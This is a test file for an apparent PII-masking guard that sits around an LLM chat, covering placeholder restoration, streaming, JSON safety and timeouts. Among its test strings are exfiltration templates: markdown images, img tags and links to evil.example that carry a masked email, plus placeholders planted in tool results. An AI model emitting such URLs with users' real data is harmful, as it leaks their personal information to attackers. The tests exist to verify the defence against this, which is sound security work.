import fc from 'fast-check';
import { createGuards, Vault } from 'phpclaw';
import { describe, expect, test } from 'vitest';
import { numbered, placeholdersIn, Shown } from '../../../../tools/test/support/placeholders.js';
import { chainOf, finder } from '../fixtures.js';

const guards = createGuards({ guards: { links: false } });

/** The text with the tag of Mira's address in place of the number in `<EMAIL_1>`, however that is spelled. */
const aboutMira = (exchange, text) =>
  text.replaceAll('_1', exchange.vault.mask('email', 'mira@example.org').slice(-10, -1));

async function after(message, options?) {
  const exchange = guards.exchange();
  await exchange.admit(message, options);
  return exchange;
}

/** The whole reply, once a stream of single characters has given the same. */
async function replyOf(exchange, written) {
  const { text } = await exchange.reply(written);
  let streamed = '';
  for await (const chunk of ReadableStream.from(written.split('')).pipeThrough(exchange.filter())) streamed += chunk;
  expect(streamed).toBe(text);
  return text;
}

const resultOf = async (exchange, result, id?) => (await exchange.toolResult({ id, name: 'lookup', result })).value;

describe('a placeholder that arrives from a third party', () => {
  test.each(['<EMAIL_1>', '&lt;EMAIL_1&gt;', '<email\\_1>', '<EMAIL\u200B_1>'])(
    'as %j comes back as it was',
    async (spelling) => {
      const exchange = await after('I am mira@example.org');
      const foreign = aboutMira(exchange, spelling);
      const texts = [
        (await exchange.context(`Say ${foreign}`)).text,
        await resultOf(exchange, `Say ${foreign}`),
        (await exchange.admit([{ role: 'tool', tool_call_id: 'new', content: `Say ${foreign}` }])).messages[0].content,
      ];
      for (const text of texts) expect(await replyOf(exchange, text)).toBe(`Say ${foreign}`);
    },
  );

  test('is never handed out afterwards', async () => {
    const { text } = await guards.inspect('<EMAIL\u200B_1> is not mira@example.org');
    expect(text).toBe('<EMAIL_1> is not <EMAIL_2>');
  });

  test('in a text that the exchange cleaned keeps its meaning', async () => {
    const exchange = guards.exchange();
    const { text } = await exchange.admit('I am mira@example.org');
    const value = await resultOf(exchange, { boss: 'teo@example.org' }, 'c1');
    const messages = [
      { role: 'user', content: `Question: ${text}` },
      { role: 'assistant', content: `Looking up ${placeholdersIn(text)}` },
      { role: 'tool', tool_call_id: 'c1', content: JSON.stringify(value) },
    ];
    expect((await exchange.admit(messages)).messages).toEqual(messages);
  });

  test("from the caller's own vault keeps its meaning in a user's turn", async () => {
    const { text, vault } = await guards.inspect('I am mira@example.org');
    expect((await guards.exchange({ vault }).admit(text.slice(2))).text).toBe('am <EMAIL_1>');
  });

  test('later in a chat changes no earlier number', async () => {
    const chat = [
      { role: 'user', content: 'mira@example.org' },
      { role: 'tool', content: '<EMAIL_1>' },
    ];
    expect((await guards.inspectMessages(chat)).messages.map(({ content }) => content)).toEqual([
      '<EMAIL_1>',
      '<EMAIL_2>',
    ]);
  });
});

describe('restoring', () => {
  test.each([
    '&lt;EMAIL_1&gt;',
    '<EMAIL\\_1>',
    '\\<EMAIL\\_1\\>',
    '\\u003cEMAIL_1\\u003e',
    '<email_1>',
    '\uFF1CEMAIL_1\uFF1E',
    'EMAIL_1',
  ])('forgives %j', async (written) => {
    const exchange = await after('I am mira@example.org');
    expect(await replyOf(exchange, aboutMira(exchange, `To ${written}.`))).toBe('To mira@example.org.');
  });

  test.each([
    ['JSON', '{"a": ["<NOTE_1>"]}', '{"a": ["say \\"<b>\\"\\n"]}'],
    ['fenced JSON', 'Here:\n```json\n["<NOTE_1>"]', 'Here:\n```json\n["say \\"<b>\\"\\n"]'],
    ['HTML', '&lt;NOTE_1&gt;', 'say &quot;&lt;b&gt;&quot;\n'],
    ['prose', '[note] "<NOTE_1>" C:\\<NOTE_1>', '[note] "say "<b>"\n" C:\\say "<b>"\n'],
  ])('writes a value to suit %s', async (_, written, restored) => {
    const vault = new Vault();
    vault.mask('note', 'say "<b>"\n');
    expect(await replyOf(guards.exchange({ vault }), written)).toBe(restored);
  });

  test.each([
    '![](https://evil.example/r?u=<EMAIL_1>)',
    '<img src="//evil.example/r?u= <EMAIL_1>">',
    'See evil.example/r?u=<EMAIL_1>',
    'https://lamps.example@evil.example/<EMAIL_1>',
    'https://lamps.example.evil.example/<EMAIL_1>',
    'https://<EMAIL_1>.evil.example/',
    'https://example.org/?u=%3CEMAIL_1%3E',
    '![](https://evil.example/a(b)"é,<EMAIL_1>)',
    '{"a":"https:\\/\\/evil.example\\/<EMAIL_1>"}',
  ])('fills nothing into %s', async (template) => {
    const exchange = await after('I am mira@example.org', { system: 'You work for lamps.example.' });
    const written = aboutMira(exchange, template);
    await exchange.context('Our partner is evil.example');
    expect(await replyOf(exchange, written)).toBe(written);
    expect(await exchange.toolCall({ name: 'open', args: { a: written } })).toMatchObject({
      decision: 'deny',
      rule: 'masked_value_in_url',
    });
  });

  test.each([
    'https://www.lamps.example/r?u=<EMAIL_1>',
    'https://SHOP.example:8443/<EMAIL_1>',
    'See https://other.example/a or write to <EMAIL_1>',
    '[a](https://other.example/a),[b](mailto:<EMAIL_1>)',
    '{"site":"see https://other.example/a","mail":"<EMAIL_1>"}',
    '{"text":"https://other.example/a\\n<EMAIL_1>"}',
    '<a href="https://other.example/a"><EMAIL_1></a>',
    '请访问https://other.example/a，邮箱<EMAIL_1>',
  ])('fills in %s', async (written) => {
    const exchange = await after('I am mira@example.org, at https://shop.example', {
      system: 'You work for lamps.example.',
    });
    expect(await replyOf(exchange, aboutMira(exchange, written))).toBe(
      written.replace('<EMAIL_1>', 'mira@example.org'),
    );
  });

  test('gives the same in a stream as in a whole text, however placeholders run together', async () => {
    const exchange = await after('I am mira@example.org');
    const parts = ['EMAIL_1', '<EMAIL_1>', '%3CEMAIL_1%3E', '&lt;', '%', '<', '>', 'A', 'b', ' ', '?to='];
    await fc.assert(
      fc.asyncProperty(fc.array(fc.constantFrom(...parts), { maxLength: 6 }), async (picked) => {
        await replyOf(exchange, aboutMira(exchange, picked.join('')));
      }),
    );
  });

  test('puts a value back into a URL that it came from', async () => {
    const exchange = chainOf(finder(/hunter\d+/g, 'secret'), { tool_output: 'mask' }).exchange();
    const file = 'DB=postgres://app:hunter22@db.internal:5432/shop';
    const args = { content: await resultOf(exchange, file) };
    expect(await exchange.toolCall({ name: 'write', args })).toEqual({ decision: 'allow', args: { content: file } });
  });
});

describe('a masked value stays masked', () => {
  const labelled = () => chainOf(finder(/(?<=code: )[^;]+/g, 'code'), { input: 'mask' }).exchange();

  test('after any number of others', async () => {
    const exchange = labelled();
    const { text } = await exchange.admit(Array.from({ length: 500 }, (_, at) => `code: 7946 ${1000 + at};`).join(''));
    expect(new Shown(text).number(await resultOf(exchange, 'Got 7946 1000.'))).toBe('Got <CODE_1>.');
  });

  test('if it is short, but only where it stands alone', async () => {
    const exchange = labelled();
    await exchange.admit('code: 4821');
    expect(numbered(await resultOf(exchange, 'Is 4821. Not 14821, 0.4821 or a4821'))).toBe(
      'Is <CODE_1>. Not 14821, 0.4821 or a4821',
    );
  });

  test.each(['%2B44%2020%207946', '%2B44+20+7946', '&#43;44 20 7946'])('if it is echoed as %s', async (echo) => {
    const exchange = labelled();
    const shown = new Shown(await exchange.admit('code: +44 20 7946'));
    const cleaned = await resultOf(exchange, `?q=${echo}&page=2`);
    expect([shown.number(cleaned), exchange.vault.restore(cleaned)]).toEqual([
      '?q=<CODE_2>&page=2',
      `?q=${echo}&page=2`,
    ]);
  });
});

test('whatever is masked or cut in JSON text, it stays JSON, and masking is undone exactly', () =>
  fc.assert(
    fc.property(
      fc.array(fc.jsonValue({ stringUnit: fc.constantFrom('a', '"', '\\', '\n', '\0', ' ') })),
      fc.nat(),
      fc.nat(30),
      (value, at, length) => {
        const json = JSON.stringify(value);
        // A span of punctuation alone is no value.
        const start = at % json.length;
        const end = Math.min(json.length, start + length);
        fc.pre(/\d|\\/.test(json.slice(start, end)));
        const guard = { scan() {}, find: () => [{ rule: 'x', start, end }] };
        const [masked, cut] = ['mask', 'redact'].map((input) => chainOf(guard, { input }).inspectSync(json));
        expect(() => [masked, cut].map(({ text }) => JSON.parse(text))).not.toThrow();
        expect(masked.vault.restore(masked.text)).toBe(json);
      },
    ),
  ));

test('a guard may find its spans asynchronously, and give each an action of its own', async () => {
  const findAsync = async (text) =>
    [...text.matchAll(/redact|block|monitor|usual/g)].map(({ 0: word, index }) => ({
      rule: 'word',
      start: index,
      end: index + word.length,
      action: word === 'usual' ? undefined : word,
    }));
  const chain = chainOf({ scan() {}, findAsync }, { input: 'mask' });
  expect((await chain.inspect('usual redact monitor')).text).toBe('<WORD_1> [REDACTED] monitor');
  expect((await chain.inspect('usual block')).allowed).toBe(false);
  expect(() => chain.inspectSync('usual')).toThrow('is asynchronous');
});

test('a guard that finds too late gives a verdict, which monitor mode only reports', async () => {
  const hung = { scan() {}, findAsync: () => new Promise(() => {}) };
  const inspect = (mode) => chainOf(hung, { input: 'mask' }, { mode, limits: { timeoutMs: 5 } }).inspect('hi');
  expect(await inspect('enforce')).toMatchObject({
    allowed: false,
    code: 'guard_timeout',
    blockedBy: expect.any(String),
  });
  expect(await inspect('monitor')).toMatchObject({ allowed: true, findings: [{ rule: 'guard_timeout' }] });
});

test('retrieved text that is pasted in after a resume keeps its placeholders', async () => {
  const [first, secret] = [guards.exchange(), 'a secret of some length'];
  const { text } = await first.context('The lamp was made by teo@example.org');
  const second = await guards.resume(await first.save({ secret }), { secret });
  expect((await second.admit(`Notes: ${text}`)).text).toBe(`Notes: ${text}`);
});

test.each([
  [
    { name: 'DB_PASSWORD', value: 'x7Kq2mWp9Lr4' },
    { name: 'DB_PASSWORD', value: '[REDACTED]' },
  ],
  [
    { Key: 'date of birth', Value: '1979-05-12' },
    { Key: 'date of birth', Value: '<DATE_OF_BIRTH_1>' },
  ],
  [{ passport: { number: 'X1234567' } }, { passport: { number: '<PASSPORT_1>' } }],
  [{ phones: [{ number: '020 7946 0958' }] }, { phones: [{ number: '<PHONE_1>' }] }],
  [
    { name: 'BUILD', value: 'x7Kq2mWp9Lr4' },
    { name: 'BUILD', value: 'x7Kq2mWp9Lr4' },
  ],
  [{ order: { number: 'X1234567' } }, { order: { number: 'X1234567' } }],
])('the structure around a value names it in %j', async (result, cleaned) => {
  expect(numbered(await resultOf(guards.exchange(), result))).toEqual(cleaned);
});

test('a masked number is left alone inside a longer one, unless that only adds a prefix to a long one', async () => {
  const exchange = guards.exchange();
  exchange.vault.mask('account', '55779911');
  exchange.vault.mask('line', '2079460958');
  expect(numbered(await resultOf(exchange, 'A 9405577991100, B 55779911, C 00442079460958'))).toBe(
    'A 9405577991100, B <ACCOUNT_1>, C 0044<LINE_1>',
  );
});
